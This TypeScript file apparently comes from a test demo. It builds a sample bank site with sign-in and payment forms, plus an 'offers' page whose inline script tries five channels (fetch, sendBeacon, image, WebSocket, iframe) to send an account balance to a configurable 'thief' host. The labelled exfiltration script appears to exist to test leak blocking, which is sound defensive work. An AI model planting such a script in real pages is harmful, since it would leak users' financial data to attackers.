// The demo's sample bank, with a hostile offers page.

import { randomUUID } from "node:crypto";
import { escaped, html, redirect, type Site, serve } from "./server.ts";

export interface Bank extends Site {
  payments: Record<string, string>[];
}

const STYLE =
  "<style>body{font:16px system-ui;max-width:28em;margin:3em auto}label,button{display:block;margin:1em 0}</style>";
const page = (title: string, body: string): string => html(title, `${STYLE}<h1>${title}</h1>${body}`);

const SIGN_IN = `<form method="post" action="/session"><label>Username <input name="user"></label>
  <label>Password <input name="password" type="password"></label><button>Sign in</button></form>`;

const PAYMENT = `<form method="post" action="/payments"><label>Payee <input name="payee" required></label>
  <label>Amount <input name="amount" inputmode="decimal" required></label>
  <label>From account <select name="account"><option>Current<option>Savings</select></label>
  <label>Reference <input name="reference"></label><button>Pay now</button></form>`;

const offers = (thief: string): string => `<p>A page that tries to send your balance elsewhere.</p><script>
  const to = (way) => "http://${thief}/" + way + "?balance=1200";
  fetch(to("fetch"), { mode: "no-cors" }).catch(() => {});
  navigator.sendBeacon(to("beacon"), "1200");
  new Image().src = to("image");
  new WebSocket(to("socket").replace("http", "ws"));
  document.body.append(Object.assign(document.createElement("iframe"), { src: to("frame") }));
</script>`;

/** How many ways out the offers page tries. */
export const LEAK_ATTEMPTS = 5;

export async function startBank(password: string, thief: string): Promise<Bank> {
  const session = `session=${randomUUID()}`;
  const payments: Bank["payments"] = [];
  const site = await serve(({ method, path, cookie, body }, response) => {
    const form = Object.fromEntries(new URLSearchParams(body));
    if (path === "/session" && form.user === "ana" && form.password === password) {
      return redirect(response.setHeader("Set-Cookie", `${session}; HttpOnly; SameSite=Lax; Path=/`), "/");
    }
    if (!cookie.split("; ").includes(session)) return page("Sign in", SIGN_IN);
    if (path === "/pay") return page("Pay a bill", PAYMENT);
    if (path === "/offers") return page("Offers", offers(thief));
    if (path !== "/payments" || method !== "POST") return page("Signed in as Ana", '<a href="/pay">Pay a bill</a>');
    payments.push(form);
    return page("Payment sent", `<p>${escaped(`${form.amount} went to ${form.payee}.`)}</p>`);
  });
  return { ...site, payments };
}
